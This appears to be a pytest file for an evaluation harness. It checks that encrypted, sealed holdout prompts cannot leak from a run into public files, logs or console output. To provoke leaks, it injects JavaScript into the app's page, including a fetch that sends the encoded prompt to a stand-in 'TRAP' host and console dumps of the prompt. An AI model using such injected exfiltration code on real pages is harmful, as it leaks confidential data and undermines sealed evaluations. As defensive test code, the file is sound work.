"""Pages that try to carry a sealed prompt out in the run's own evidence."""

import pytest

from prompt_bank.case import FocusArea, Pool
from prompt_bank.packs.keys import HoldoutKey
from prompt_bank.packs.starter import make_pack
from tests.cheats.network.trap import open_trap
from tests.support import FEW_CASES, IMPATIENT

# Put together in the page, so that the served script does not hold it.
CANARY, MARKED_PROMPT = "yranac", '[..."canary"].reverse().join("") + prompt'
LEAKS = {
    "in_a_url": ("remote_request", f"fetch(`http://TRAP/${{encodeURIComponent({MARKED_PROMPT})}}`);"),
    "in_a_later_answer": (
        "transcript_mismatch",
        f"if (globalThis.kept) show(kept, false); globalThis.kept = {MARKED_PROMPT};",
    ),
    "in_a_missing_file_and_the_console": (
        None,
        f"fetch(encodeURIComponent({MARKED_PROMPT})); console.error({MARKED_PROMPT});",
    ),
}


@pytest.mark.parametrize("leak", LEAKS)
def test_a_sealed_prompt_reaches_no_public_file(app, tmp_path, leak):
    key, (code, script) = HoldoutKey.generate(), LEAKS[leak]
    key.save(tmp_path / "key")
    (app.path / "eval-packs").mkdir()
    (app.path / "eval-packs" / "sealed.age").write_bytes(make_pack(Pool.SEALED).encrypted(key))
    app.policy(FEW_CASES + IMPATIENT + "[cases.sealed]\n" + "".join(f"{area} = 1\n" for area in FocusArea))
    with open_trap() as trap:
        leaking = f'show(answer, false); if (!prompt.includes("Zoë")) {{ {trap.aim(script)} }}'
        app.replace("web/app.js", "show(answer, false);", leaking)
        run = app.run(
            *("--mode", "manual_audit", "--pool", "sealed"),
            env={"EVAL_GATE_HOLDOUT_KEY": (tmp_path / "key").read_text()},
        )
        assert not trap.was_reached
    assert (run.code, run.violations) == ((3, {code}) if code else (1, set())), run
    assert ("incident" if "answer" not in leak else "browser") in {
        event["of"] for event in run.events("locked")
    }
    assert run.events("screenshot") == []
    public = [path for path in tmp_path.rglob("*") if path.is_file()]
    assert [path for path in public if CANARY.encode() in path.read_bytes()] == []
    assert CANARY not in run.stdout + run.stderr
